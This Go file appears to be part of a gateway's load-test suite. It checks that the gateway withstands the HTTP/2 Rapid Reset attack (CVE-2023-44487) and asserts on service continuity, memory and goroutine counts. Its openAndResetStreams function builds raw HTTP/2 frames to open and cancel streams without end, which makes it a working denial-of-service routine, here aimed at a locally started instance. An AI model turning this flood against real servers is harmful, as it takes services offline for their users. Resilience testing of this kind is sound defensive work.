package main

import (
	"crypto/tls"
	"encoding/binary"
	"fmt"
	"io"
	"net/netip"
	"sync/atomic"
	"time"

	"gateway/internal/testutil/testenv"
	"gateway/loadtest/harness"
	"gateway/loadtest/report"
)

const rapidResetConfig = `tls: {listen: %q, certificates: [{cert: %q, key: %q}]}
upstreams: {site: {php: %q, root: %q, workers: %d}}
`

// checkRapidReset opens HTTP/2 streams and resets them at once, which costs the sender nothing (CVE-2023-44487).
func checkRapidReset(c *checklist, h *harness.Harness) {
	const connections = 8
	site, certificate, admin, tlsAddr := startPHPSite(h, largeBodySite), h.NewCertificate(), h.NewAdmin(), testenv.ReserveAddr(h)
	gateway := h.StartGateway(admin.FormatConfig() + fmt.Sprintf(rapidResetConfig, tlsAddr, certificate.Cert, certificate.Key, site.PHP, site.Root, site.Workers))
	goroutines := func() int64 { return admin.GetMetric("go_goroutines") }
	before, memory := goroutines(), h.ReadMemoryUsage(gateway.Process)

	var streams atomic.Int64
	h.RunSubstep("rapid reset", func(h *harness.Harness) {
		for i := range connections {
			h.Go(func() {
				for {
					streams.Add(openAndResetStreams(h, makeLoopbackAddr(1, i), tlsAddr, certificate.NewClientConfig("h2")))
					h.Sleep(time.Millisecond)
				}
			})
		}
		h.Sleep(time.Duration(c.scaleCount(3000)) * time.Millisecond)
		c.checkClientsServed(h, "meanwhile", gateway.Addr, "/index.php")
		c.checkBytesAtMost("memory growth", h.ReadMemoryUsage(gateway.Process)-memory, 128<<20)
	})
	c.recordCheck("streams opened and reset", report.FormatCount(streams.Load()), "≥ 10,000", streams.Load() >= 10_000)
	c.checkGaugeDropsTo(h, "goroutines afterwards", before+20, goroutines)
}

// Frame types and flags of RFC 9113.
const (
	frameHeaders, frameReset, frameSettings = 1, 3, 4
	flagAck, flagEndRequest                 = 0x1, 0x5 // END_STREAM and END_HEADERS

	http2Preface       = "PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n"
	getRootHeaderBlock = "\x82\x87\x84\x01\x09localhost" // GET https://localhost/ in HPACK
	codeCancel         = "\x00\x00\x00\x08"
)

// openAndResetStreams opens and resets streams until the gateway closes the connection, and returns the number of
// streams opened.
func openAndResetStreams(h *harness.Harness, from netip.Addr, addr string, tlsConfig *tls.Config) (streams int64) {
	const batch = 100
	tlsConfig.ServerName = "localhost"
	conn := tls.Client(h.Dial(from, addr), tlsConfig)
	defer conn.Close()
	h.RequireNoError(conn.Handshake())
	if protocol := conn.ConnectionState().NegotiatedProtocol; protocol != "h2" {
		h.Fatalf("the gateway chose the protocol %q", protocol)
	}
	h.Go(func() { _, _ = io.Copy(io.Discard, conn) })

	frames := appendFrame([]byte(http2Preface), frameSettings, 0, 0, "")
	frames = appendFrame(frames, frameSettings, flagAck, 0, "")
	for ; ; streams += batch {
		for i := range int64(batch) {
			stream := uint32(2*(streams+i) + 1)
			frames = appendFrame(frames, frameHeaders, flagEndRequest, stream, getRootHeaderBlock)
			frames = appendFrame(frames, frameReset, 0, stream, codeCancel)
		}
		if _, err := conn.Write(frames); err != nil {
			return streams
		}
		frames = frames[:0]
	}
}

func appendFrame(frames []byte, kind, flags byte, stream uint32, payload string) []byte {
	frames = append(frames, 0, 0, byte(len(payload)), kind, flags)
	return append(binary.BigEndian.AppendUint32(frames, stream), payload...)
}
